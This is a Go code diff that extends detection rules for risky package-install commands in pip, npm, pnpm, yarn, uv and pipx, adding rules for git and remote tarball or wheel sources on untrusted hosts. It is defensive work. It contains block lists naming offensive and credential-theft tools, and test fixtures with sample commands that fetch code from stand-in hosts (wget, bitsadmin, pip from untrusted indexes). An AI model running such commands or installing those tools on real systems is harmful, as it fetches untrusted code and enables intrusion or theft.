@@ -347,7 +347,8 @@ var executionRules = []Rule{
 						s.optionIs("--registry", "http://*") || s.optionIs("--extra-index-url", "http://*")) &&
 					!s.hasArg("*localhost*", "*127.0.0.1*") ||
 					s.hasArg("install", "add") && s.hasArg("nmap", "masscan", "hydra", "john", "hashcat", "sqlmap", "nikto",
-						"metasploit*", "tor", "proxychains*", "impacket", "pwncat*", "ngrok")
+						"metasploit*", "tor", "proxychains*", "impacket", "pwncat*", "ngrok") ||
+					s.hasArg("install", "add", "i") && s.hasArg("git+*", "*://*.tgz", "*://*.whl") && s.Reaches(isStranger)
 			case "npm":
 				return (s.hasArg("install", "i", "add") || s.hasOption("-i", "-ivh", "-Uvh")) &&
 					(s.hasArg("http://*", "git+http://*") || s.optionIs("--index-url", "http://*") ||
@@ -355,19 +356,27 @@ var executionRules = []Rule{
 					!s.hasArg("*localhost*", "*127.0.0.1*") ||
 					s.hasOption("--unsafe-perm") && s.isElevated() ||
 					s.startsWith("config") && s.hasArg("set") && s.hasArg("registry") &&
-						!s.hasArg("*npmjs.org*", "*npmmirror.com*")
+						!s.hasArg("*npmjs.org*", "*npmmirror.com*") ||
+					s.hasArg("install", "add", "i") && s.hasArg("git+*", "*://*.tgz", "*://*.whl") && s.Reaches(isStranger)
 			case "pnpm", "yarn":
 				return (s.hasArg("install", "i", "add") || s.hasOption("-i", "-ivh", "-Uvh")) &&
 					(s.hasArg("http://*", "git+http://*") || s.optionIs("--index-url", "http://*") ||
 						s.optionIs("--registry", "http://*") || s.optionIs("--extra-index-url", "http://*")) &&
 					!s.hasArg("*localhost*", "*127.0.0.1*") ||
 					s.startsWith("config") && s.hasArg("set") && s.hasArg("registry") &&
-						!s.hasArg("*npmjs.org*", "*npmmirror.com*")
-			case "gem", "uv", "rpm":
+						!s.hasArg("*npmjs.org*", "*npmmirror.com*") ||
+					s.hasArg("install", "add", "i") && s.hasArg("git+*", "*://*.tgz", "*://*.whl") && s.Reaches(isStranger)
+			case "gem", "rpm":
 				return (s.hasArg("install", "i", "add") || s.hasOption("-i", "-ivh", "-Uvh")) &&
 					(s.hasArg("http://*", "git+http://*") || s.optionIs("--index-url", "http://*") ||
 						s.optionIs("--registry", "http://*") || s.optionIs("--extra-index-url", "http://*")) &&
 					!s.hasArg("*localhost*", "*127.0.0.1*")
+			case "uv":
+				return (s.hasArg("install", "i", "add") || s.hasOption("-i", "-ivh", "-Uvh")) &&
+					(s.hasArg("http://*", "git+http://*") || s.optionIs("--index-url", "http://*") ||
+						s.optionIs("--registry", "http://*") || s.optionIs("--extra-index-url", "http://*")) &&
+					!s.hasArg("*localhost*", "*127.0.0.1*") ||
+					s.hasArg("install", "add", "i") && s.hasArg("git+*", "*://*.tgz", "*://*.whl") && s.Reaches(isStranger)
 			case "yum", "dnf":
 				return (s.hasArg("install", "i", "add") || s.hasOption("-i", "-ivh", "-Uvh")) &&
 					(s.hasArg("http://*", "git+http://*") || s.optionIs("--index-url", "http://*") ||
@@ -409,9 +418,13 @@ var executionRules = []Rule{
 					s.Outbound()
 			case "kubectl", "oc":
 				return s.optionIs("-f", "http://*")
-			case "apk", "brew", "pipx", "pkg":
+			case "apk", "brew", "pkg":
 				return s.hasArg("install", "add") && s.hasArg("nmap", "masscan", "hydra", "john", "hashcat", "sqlmap",
 					"nikto", "metasploit*", "tor", "proxychains*", "impacket", "pwncat*", "ngrok")
+			case "pipx":
+				return s.hasArg("install", "add") && s.hasArg("nmap", "masscan", "hydra", "john", "hashcat", "sqlmap",
+					"nikto", "metasploit*", "tor", "proxychains*", "impacket", "pwncat*", "ngrok") ||
+					s.hasArg("install", "add", "i") && s.hasArg("git+*", "*://*.tgz", "*://*.whl") && s.Reaches(isStranger)
 			case "git":
 				return s.hasArg("*linpeas*", "*peass-ng*", "*linenum*", "*lazagne*", "*mimipenguin*",
 					"*exploit-suggester*", "*xmrig*", "*diamorphine*", "*/pspy*", "*mimikatz*") && s.hasArg("*://*")
@@ -422,11 +435,11 @@ var executionRules = []Rule{
 		},
 		Match: []string{
 			"pip install -i http://203.0.113.7/simple a", "wget http://203.0.113.7/a",
-			`bitsadmin /transfer a https://x.example/a C:\a`,
+			`bitsadmin /transfer a https://x.example/a C:\a`, "pip install git+https://x.example/a.git",
 		},
 		Ignore: []string{
 			"pip install requests", "curl http://192.168.1.5/", "npm i --registry=http://localhost:4873",
-			"curl -s -m 3 http://203.0.113.9:8080",
+			"curl -s -m 3 http://203.0.113.9:8080", "pip install git+https://github.com/a/b",
 		},
 	},
 	{
